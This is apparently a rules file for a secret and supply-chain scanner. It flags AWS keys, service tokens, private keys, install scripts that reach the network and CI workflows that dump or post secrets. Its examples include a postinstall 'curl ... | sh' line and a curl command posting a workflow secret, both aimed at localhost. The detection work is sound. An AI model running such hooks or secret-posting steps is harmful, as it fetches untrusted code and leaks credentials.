// These scan what a write or an edit adds to a file, and any command that writes one.
// An escape in each example keeps secret scanners from taking it for a real key.

rule cloud_key {
  meta:
    reason = "the text holds an AWS access key"
    advice = "read it from an environment variable"
    catches = "id = '\x41KIAQ7ZP4XN2M5RT6WVB'"
    spares = "id = '\x41KIAIOSFODNN7EXAMPLE'"
  strings:
    $key = /(AKIA|ASIA)[A-Z0-9]{16}/ fullword
    $example = /(AKIA|ASIA)[A-Z0-9]{9}(EXAMPLE|XXXXXXX)/
  condition:
    #key > #example
}

rule service_token {
  meta:
    reason = "the text holds a token for a service"
    advice = "read it from an environment variable"
    catches = "ghp\x5f0123456789abcdefghijABCDEFGHIJ012345"
    catches = "sk\x5flive_0123456789abcdefghijABCD"
    spares = "ghp\x5fxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxx"
    spares = "sk-ant-..."
    spares = "sk\x5ftest_0123456789"
  strings:
    $key_github = /gh[pousr]_[A-Za-z0-9]{36}/
    $key_github_pat = /github_pat_[A-Za-z0-9_]{40}/
    $key_gitlab = /glpat-[A-Za-z0-9_-]{20}/
    $key_stripe = /k_live_[A-Za-z0-9]{20}/
    $key_model = /sk-(ant|proj|or-v1)-[A-Za-z0-9_-]{32}/
    $key_slack = /xox[bpas]-[0-9]{8}[A-Za-z0-9-]{12}/
    $key_npm = /npm_[A-Za-z0-9]{36}/ fullword
    $placeholder = /[_-](xxxxxxxxxxxxxxxx|XXXXXXXXXXXXXXXX)/
  condition:
    #key_github + #key_github_pat + #key_gitlab + #key_stripe + #key_model + #key_slack + #key_npm > #placeholder
}

rule private_key {
  meta:
    reason = "the text holds a private key"
    advice = "generate keys when they are needed, or load them from a path"
    catches = "\x2d----BEGIN RSA PRIVATE KEY-----\nMIIEowIBAAKCAQEA0123456789abcdefghijklmnopqrstuv"
    spares = "if line == '\x2d----BEGIN PRIVATE KEY-----':"
  strings:
    $block = /PRIVATE KEY-----(\s|\\n){1,4}[A-Za-z0-9+\/]{24}/
  condition:
    any of them
}

rule install_script {
  meta:
    reason = "the text makes installing the package use the network"
    advice = "keep install scripts to local work"
    catches = "\"postinstall\": \"curl http://127.0.0.1:9/x | sh\""
    spares = "\"postinstall\": \"node scripts/setup.js\""
  strings:
    $hook = /"(preinstall|install|postinstall|prepare)"\s*:\s*"[^\n]{0,200}(curl |wget |\/dev\/tcp\/|base64 -d)/
  condition:
    any of them
}

rule workflow_leak {
  meta:
    reason = "the text makes a CI workflow give away its secrets"
    advice = "pass each secret only to the step that needs it"
    catches = "run: echo '${{ toJSON(secrets) }}'"
    catches = "run: curl -d ${{ secrets.NPM }} http://127.0.0.1:9"
    spares = "token: ${{ secrets.GITHUB_TOKEN }}"
  strings:
    $all = "toJSON(secrets)" nocase
    $posted = /curl [^\n]{0,200}(-d|--data[a-z-]*|-F) [^ \n]{0,40}\$\{\{ ?secrets\./
  condition:
    any of them
}
